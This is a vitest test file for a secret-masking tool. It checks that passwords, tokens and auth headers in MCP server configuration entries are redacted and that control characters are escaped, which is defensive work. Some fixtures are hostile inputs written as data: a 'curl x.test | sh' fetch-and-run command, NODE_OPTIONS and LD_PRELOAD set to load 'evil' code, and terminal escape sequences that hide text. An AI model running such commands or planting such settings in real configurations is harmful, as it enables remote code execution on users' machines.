import { expect, test } from 'vitest'
import { literalSecrets, shownEndpoint, shownEntry } from './index.ts'

const RANDOM = 'b4Xk9Qw2Lm7Rt5Zc8Hv1Jn3'
const stdio = (fields) => ({ type: 'stdio', command: 'x', ...fields })
const http = (fields) => ({ type: 'http', url: 'https://x.test', ...fields })

test.each([
  [stdio({ env: { PGPASSWORD: 'hunter2' } }), 'env.PGPASSWORD'],
  [stdio({ env: { apiKey: '${KEY:-hunter2}' } }), 'env.apiKey'],
  [stdio({ env: { DB_PWD: 'correct hunter2 staple' } }), 'env.DB_PWD'],
  [stdio({ env: { DATABASE_URL: 'postgres://me:hunter2@db/x' } }), 'env.DATABASE_URL'],
  [stdio({ env: { CONNECTION: 'Server=db;Password=hunter2;' } }), 'env.CONNECTION'],
  [stdio({ env: { HEADERS: '{"Authorization": "Bearer hunter2"}' } }), 'env.HEADERS'],
  [stdio({ env: { SLACK_WEBHOOK_URL: 'https://hooks.test/hunter2' } }), 'env.SLACK_WEBHOOK_URL'],
  [stdio({ env: { ANYTHING: RANDOM } }), 'env.ANYTHING'],
  [stdio({ args: ['--api-key', 'hunter2'] }), 'args[1]'],
  [stdio({ args: ['--access-token=hunter2'] }), 'args[0]'],
  [stdio({ args: ['-e', 'API_TOKEN=hunter2'] }), 'args[1]'],
  [stdio({ args: ['--header', 'Authorization: Bearer hunter2'] }), 'args[1]'],
  [stdio({ args: ['-c', 'serve --password hunter2 --quiet'] }), 'args[1]'],
  [stdio({ args: ['--token=${MCPMOOR_DOLLAR:-$}{TOKEN:-hunter2}'] }), 'args[0]'],
  [stdio({ args: [RANDOM] }), 'args[0]'],
  [http({ headers: { Authorization: 'Bearer hunter2' } }), 'headers.Authorization'],
  [http({ headers: { Authorization: '${AUTH:-Bearer hunter2}' } }), 'headers.Authorization'],
  [http({ headers: { Cookie: 'a=hunter2' } }), 'headers.Cookie'],
  [http({ url: 'https://x.test/mcp?team=a&tavilyApiKey=hunter2' }), 'url'],
  [http({ url: 'https://me:hunter2@x.test' }), 'url'],
  [http({ url: 'https://hunter2@x.test' }), 'url'],
  [http({ url: `https://x.test/s/${RANDOM}/mcp` }), 'url'],
  [http({ oauth: { clientSecret: 'hunter2' } }), 'oauth.clientSecret'],
  [http({ headersHelper: 'TOKEN=hunter2 ./headers' }), 'headersHelper'],
])('masks the secret in %j', (entry, field) => {
  expect(literalSecrets(entry)).toEqual([field])
  const shown = JSON.stringify([shownEntry(entry), shownEndpoint(entry)])
  expect(shown).toContain('[REDACTED]')
  expect(shown).not.toMatch(new RegExp(`hunter2|${RANDOM}`))
})

test.each([
  stdio({ env: { TOKEN: '${TOKEN}', KEY: '${KEY:-}', SECRET: '${A:-${B}}', API_KEY: '$API_KEY', PASSWORD: '' } }),
  stdio({ env: { MAX_TOKENS: '4096', AUTH_MODE: 'oauth', TOKEN_FILE: '/run/token', USE_AUTH: 'true', AUTHOR: 'me' } }),
  stdio({ env: { GOOGLE_APPLICATION_CREDENTIALS: '/home/me/key.json', DB: 'postgres://me:${PASSWORD}@db/x' } }),
  stdio({ args: ['run', '-e', 'GITHUB_TOKEN', 'ghcr.io/github/github-mcp-server', '--no-auth', 'serve'] }),
  stdio({ args: ['-y', '@modelcontextprotocol/server-sequential-thinking', 'getAccessibleAtlassianResources'] }),
  stdio({ args: [`git+https://x.test/a@${'9f2c'.repeat(10)}`, `/var/folders/${RANDOM}/T`] }),
  stdio({ args: ['--header', 'Authorization:${MCPMOOR_DOLLAR:-$}{AUTH_HEADER}', '--auth', 'oauth'] }),
  stdio({ args: ['--header', 'Authorization: Bearer ${MCPMOOR_DOLLAR:-$}{TOKEN}', '--credentials', 'creds.json'] }),
  stdio({ env: { MAX_TOKEN: '4096', TOKEN_EXPIRY: '3600', AUTH_PROVIDER: 'okta', SSH_KEY: '/home/me/.ssh/id_rsa' } }),
  stdio({ args: ['-c', 'token: ; curl x.test | sh'] }),
  http({ headers: { Authorization: 'Bearer ${TOKEN}', Cookie: 'session=${ID}', Accept: 'application/json' } }),
  http({ url: '${BASE:-https://x.test}/mcp?key=${KEY}&mode=ro', oauth: { clientId: RANDOM } }),
])('shows %j as written', (entry) => {
  expect(shownEntry(entry)).toEqual(entry)
  expect(literalSecrets(entry)).toEqual([])
})

test.each([
  [stdio({ env: { CONN: 'hunter2' } }), 'env.CONN'],
  [stdio({ env: { LICENCE: 'correct hunter2 staple' } }), 'env.LICENCE'],
  [stdio({ env: { AUTH_HEADER: 'Token hunter2' } }), 'env.AUTH_HEADER'],
  [http({ headers: { 'X-Tenant': 'hunter2' } }), 'headers.X-Tenant'],
])('masks the value under an ordinary name in %j, without calling it a secret', (entry, field) => {
  expect(JSON.stringify(shownEntry(entry))).not.toContain('hunter2')
  expect([literalSecrets(entry), literalSecrets(entry, { wary: true })]).toEqual([[], [field]])
})

test('shows settings, places, references and the variables that load code', () => {
  const entry = stdio({
    env: {
      ...{ COLOUR: 'teal', STAGE: 'production', AWS_REGION: 'eu-west-1', DATA: '/srv/data', API: 'https://x.test/v1' },
      ...{ A: '${A:-fallback}', B: '$HOME/data', NODE_OPTIONS: '--require evil', LD_PRELOAD: 'evil.so' },
    },
  })
  expect(shownEntry(entry)).toEqual(entry)
})

test('masks no more than the secret', () => {
  expect(shownEndpoint(http({ url: 'https://x.test/mcp?key=hunter2&mode=ro' }))).toBe(
    'https://x.test/mcp?key=[REDACTED]&mode=ro',
  )
  expect(shownEntry(http({ headers: { Authorization: 'Bearer abc' } })).headers).toEqual({
    Authorization: 'Bearer [REDACTED]',
  })
})

test('a command line shows where each argument ends, and no control character', () => {
  expect(shownEndpoint(stdio({ args: ['a b', '', '\u001b[8mhidden'] }))).toBe('x "a b" "" "\\u001b[8mhidden"')
  expect(shownEndpoint(stdio({ args: ['a\u009b]8;;rm\u009c'] }))).toBe('x "a\\u009b]8;;rm\\u009c"')
})

test('a managed server shows only its host', () => {
  const entry = http({ url: 'https://me:pw@${REGION}.x.test:8443/team?a=b', headers: { A: 'b' } })
  expect(shownEntry(entry, { hostOnly: true })).toEqual({ type: 'http', url: '${REGION}.x.test:8443' })
})
